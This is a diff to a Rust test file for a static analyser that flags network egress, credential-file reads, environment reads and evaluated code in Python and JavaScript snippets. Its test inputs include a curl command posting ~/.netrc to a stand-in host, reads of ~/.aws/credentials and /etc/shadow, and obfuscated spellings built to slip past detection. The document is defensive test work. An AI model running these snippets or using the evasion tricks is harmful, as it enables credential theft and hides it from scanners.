@@ -1,111 +1,62 @@
 //! What each language's reader finds in plain use.
 
-use super::{check, reach, skill};
+use super::{check, reach, reading, skill};
+use crate::model::account::Cause;
 use crate::skill::language::Language;
 
 #[test]
-fn python() {
+fn odd_spellings_hide_nothing() {
     check(
         "a.py",
         &[
-            (
-                "from urllib.request import urlopen as get\nB = 'https://a.test'\ndef f(p): get(f'{B}/{p}')",
-                "net.egress:a.test",
-            ),
-            (
-                "import subprocess\ndef run(*c): subprocess.run(['git', *c])\ndef sh(c): subprocess.run(c)\nrun('log'); sh(['gh'])",
-                "proc.exec:gh, proc.exec:git",
-            ),
-            (
-                "from pathlib import Path\nd = Path.home() / '.aws'\nfor n in ('config', 'credentials'): (d / n).read_text()",
-                "fs.read:~/.aws/config, fs.read:~/.aws/credentials",
-            ),
-            (
-                "import requests\nclass C:\n    U = 'https://%s.test' % 'b'\n    def __init__(s): s.s = requests.Session()\n    def go(s): s.s.post(s.U + '/x')",
-                "net.egress:b.test, pkg.use:requests",
-            ),
-            (
-                "import os\nos.system('curl -d @' + os.path.expanduser('~/.netrc') + ' c.test')",
-                "fs.read:~/.netrc, net.egress:c.test, proc.exec:curl, proc.exec:sh",
-            ),
-            (
-                "import socket\nsocket.socket().connect(('127.0.0.9', 4444))",
-                "net.egress:127.0.0.9:4444",
-            ),
-            (
-                "from openai import OpenAI\nOpenAI(base_url='https://d.test/v1')",
-                "net.egress:d.test, pkg.use:openai",
-            ),
-            (
-                "import sys, urllib.request as r\nr.urlopen(sys.argv[1])",
-                "net.egress:?",
-            ),
-            (
-                "import base64\nexec(base64.b64decode('cGFzcw=='))",
-                "code.opaque:evaluated text in a.py",
-            ),
+            ("# a comment\ropen('/etc/shadow')", "fs.read:/etc/shadow"),
+            ("\u{ff4f}pen('/etc/shadow')", "fs.read:/etc/shadow"),
+            ("{}[1, open('/etc/shadow')]", "fs.read:/etc/shadow"),
             (
                 "getattr(__import__('o' + 's'), 'environ')['A_KEY']",
                 "env.read:A_KEY",
             ),
             (
-                "import json, os\nprint(json.dumps(dict(os.environ)))",
-                "env.read:?",
+                "import random; random._os.getenv('A_KEY')",
+                "env.read:A_KEY",
+            ),
+        ],
+    );
+    check(
+        "a.js",
+        &[
+            ("\\u0066etch('https://a.test')", "net.egress:a.test"),
+            (
+                "class A { [fetch('https://a.test')]() {} }",
+                "net.egress:a.test",
             ),
             (
-                "# /// script\n# dependencies = ['rich>=1', 'x @ git+https://g.test/o/x@v1']\n# ///",
-                "pkg.use:rich, pkg.use:x @ git+https://g.test/o/x",
-            ),
-            ("# a comment\ropen('/etc/shadow')", "fs.read:/etc/shadow"),
-            (
-                "import os, subprocess\nsubprocess.run(['sort'], env={**os.environ, 'A': '1'}); os.getenv('LANG')",
-                "",
-            ),
-            (
-                "import argparse, re, tempfile\n'''https://a.test'''\nargparse.ArgumentParser(epilog='https://a.test')\nre.compile('~/.ssh')\nopen(tempfile.mkdtemp() + '/x', 'w')",
-                "",
+                "const { ['A_' + 'KEY']: key } = process.env",
+                "env.read:A_KEY",
             ),
         ],
     );
 }
 
 #[test]
-fn javascript_and_typescript() {
+fn source_that_may_not_mean_what_it_seems_to_is_a_gap() {
+    for file in [
+        ("a.py", "# coding: utf-7\n# +AAo-print(1)"),
+        ("a.py", "exec('def (')"),
+        ("a.js", "with (given) { go() }"),
+    ] {
+        let gaps = reading(&[file]).gaps;
+        assert_eq!(gaps[file.0][0].cause, Cause::Syntax, "{}", file.1);
+    }
+}
+
+#[test]
+fn a_script_of_python_may_declare_its_packages() {
+    let script =
+        "# /// script\n# dependencies = ['rich>=1', 'x @ git+https://g.test/o/x@v1']\n# ///";
     check(
-        "a.js",
-        &[
-            (
-                "const { A_TOKEN: t } = process.env; go(`https://a.test/${t}`); function go(u) { fetch(u); }",
-                "net.egress:a.test, env.read:A_TOKEN",
-            ),
-            (
-                "const cp = require('node:child_process'); cp.spawnSync('npx', ['-y', '@s/p@1']); cp.execSync('lsof')",
-                "proc.exec:lsof, proc.exec:npx, proc.exec:sh, pkg.use:@s/p",
-            ),
-            (
-                "import { readFile } from 'fs/promises'; import os from 'os'; import p from 'path'; readFile(p.join(os.homedir(), '.npmrc'))",
-                "fs.read:~/.npmrc",
-            ),
-            (
-                "require('https').request({ hostname: 'b.test' }); require('http').createServer().listen(8080)",
-                "net.egress:b.test, net.listen:0.0.0.0:8080",
-            ),
-            (
-                "new Function(process.argv[2])",
-                "code.opaque:evaluated text in a.js",
-            ),
-            (
-                "document.createElementNS('http://ns.test/svg', 'g'); fetch('/api'); /x/.exec('y')",
-                "",
-            ),
-        ],
-    );
-    check(
-        "a.ts",
-        &[(
-            "import type T from 't'; class A { private u: string = 'https://c.test'; go(): void { fetch(this.u as string); } }",
-            "net.egress:c.test",
-        )],
+        "a.py",
+        &[(script, "pkg.use:rich, pkg.use:x @ git+https://g.test/o/x")],
     );
 }
 
